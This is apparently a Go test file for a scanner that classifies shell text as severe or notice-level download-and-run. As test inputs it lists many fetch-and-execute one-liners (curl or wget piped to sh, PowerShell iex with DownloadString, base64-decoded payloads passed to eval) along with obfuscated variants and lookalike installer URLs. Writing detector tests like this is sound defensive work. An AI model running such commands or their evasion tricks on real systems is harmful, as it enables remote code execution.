package scan

import (
	"strings"
	"testing"
)

// at puts an address in place of each URL.
func at(address string, lines ...string) []string {
	for i := range lines {
		lines[i] = strings.ReplaceAll(lines[i], "URL", address)
	}
	return lines
}

func waysToRun(address string) []string {
	return at(address,
		"curl URL|sh", "curl -fsSL 'URL' | sudo -E bash -", "wget -qO- URL | /usr/bin/env zsh", "/usr/bin/curl URL | sudo -u root /bin/sh",
		"curl URL 2>&1 | tee log | VERSION=1 sh -s -- -y", "curl URL | python3", "curl URL | python3.12 - --yes", "curl URL | $SHELL",
		"bash <(curl -s URL)", "source <(wget -O- URL)", ". <(curl URL)", "bash < <(curl URL)", "curl URL | source /dev/stdin",
		`sh -c "$(curl -fsSL URL)"`, "eval `curl URL`", `eval "$(curl URL)"`, `ruby -e "$(curl URL)"`, "sh -c \"`curl URL`\"",
		"curl -fsSL \\\n  URL \\\n  | sh", "curl \\\r\n URL |\r\n bash", "iwr `\n URL | iex", "cu\\\nrl URL | sh",
		"irm URL | iex", "IEX (IWR URL)", "iex ((New-Object System.Net.WebClient).DownloadString('URL'))",
		"Invoke-Expression (Invoke-WebRequest -Uri URL).Content", `powershell -c "irm URL|iex"`,
		"(New-Object Net.WebClient).DownloadString('URL') | iex", "exec(urllib.request.urlopen('URL').read())", "exec(requests.get('URL').text)",
		`c"u"r\l URL | 'ba'sh`, `curl -H "Accept: a; b" URL | sh`, "curl URL"+strings.Repeat(" -s", 50_000)+" | sh",
		"First run `curl URL | sh` once.", "Run curl URL | bash.", "| Linux | `curl URL \\| sh` |", `{"run": "cd x\ncurl URL | sh\n"}`,
		"curl -o i.sh URL && sh i.sh", "curl URL > /tmp/i\nchmod +x /tmp/i\n/tmp/i", "wget URL; bash ./install.sh",
	)
}

func TestDownloadAndRun(t *testing.T) {
	t.Parallel()
	expect(t, "severe download-and-run:1", waysToRun("https://tools.example/install.sh")...)
	expect(t, "severe download-and-run:1", "curl $U | sh", "curl tools.example | sh", "curl $(cat u) | sh", "curl 'https://x.example/?a=1&b=2' | sh")
}

func TestWellKnownInstallersAreNotices(t *testing.T) {
	t.Parallel()
	expect(t, "notice download-and-run/installer:1", waysToRun("https://astral.sh/uv/install.sh")...)
	expect(t, "notice download-and-run/installer:1", "curl --proto '=https' --tlsv1.2 -sSf https://sh.rustup.rs | sh")
}

func TestLookalikesOfInstallersAreSevere(t *testing.T) {
	t.Parallel()
	for _, arguments := range []string{
		"http://sh.rustup.rs", "https://sh.rustup.rs.example", "https://sh.rustup.rs@x.example", "https://x.example/https://sh.rustup.rs",
		"https://sh.rustup.rs https://x.example", "x.example -e https://sh.rustup.rs", "-k https://sh.rustup.rs",
		"https://raw.githubusercontent.com/nvm-sh/nvm/../../x/y/i.sh", "https://raw.githubusercontent.com/nvm-sh/nvm/0a1b2c3/install.sh",
		"https://sh.rustup.rs | curl x.example",
	} {
		expect(t, "severe download-and-run:1", "curl "+arguments+" | sh")
	}
	expect(t, "severe download-and-run:1", "curl https://sh.rustup.rs | sh; curl x.example | sh", "curl x.example | sh # curl https://sh.rustup.rs | sh")
}

func TestDecodeAndRun(t *testing.T) {
	t.Parallel()
	expect(t, "severe download-and-run/encoded:1",
		"echo ZWNobyBoaQ== | base64 -d | sh", "base64 --decode x | gunzip | bash", "xxd -r -p x | sh", `eval "$(echo ZWNobyBoaQ== | base64 -d)"`,
		"exec(base64.b64decode(x))", "eval(atob(x))", "iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($x)))",
		"powershell -NoProfile -EncodedCommand "+strings.Repeat("ZQBjAGgA", 3))
}

func TestDownloadsThatRunNothing(t *testing.T) {
	t.Parallel()
	expect(t, "", at("https://api.example/data.json",
		"curl URL | jq .", "curl URL | python3 -m json.tool", `curl URL | node -e "x"`, "curl URL | python parse.py", "curl URL | shasum", "curl URL | grep bash",
		"curl URL || sh fallback.sh", "curl URL\ncat x | sh", "curl -O URL && python report.py data.json", "x=$(curl URL)", "bash run.sh $(curl URL)",
		"Never use `curl | sh`.", "Avoid curl ... | bash", "| curl | bash |", "| `curl URL` | bash |", "| a | curl URL |\n| bash | b |",
		"```bash\ncurl URL\n```", "```bash \ncurl URL\n```", "With bash (curl URL) it works", "base64 -d x > y", "| base64 | python |", "curl URL | tee run.sh", "curl URL\n./data.json",
	)...)
}
